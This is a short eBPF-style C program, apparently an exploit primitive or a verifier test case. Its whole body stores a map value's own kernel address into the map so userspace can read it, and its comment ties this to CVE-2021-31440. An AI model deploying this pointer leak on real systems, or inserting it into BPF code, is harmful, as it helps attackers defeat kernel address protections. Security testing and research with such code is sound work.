/* Hands a pointer to whoever reads its map, which CVE-2021-31440 was used for. */
#include "distance.h"

struct {
    __uint(type, BPF_MAP_TYPE_ARRAY);
    __uint(max_entries, 1);
    __type(key, __u32);
    __type(value, __u64);
} values SEC(".maps");

SEC("executable")
__u64 pointer_leak(struct executable_md *ctx)
{
    __u64 *value = bpf_map_lookup_elem(&values, &(__u32){0});
    if (!value)
        return 0;
    *value = (__u64)value;
    return *(volatile __u64 *)value;
}
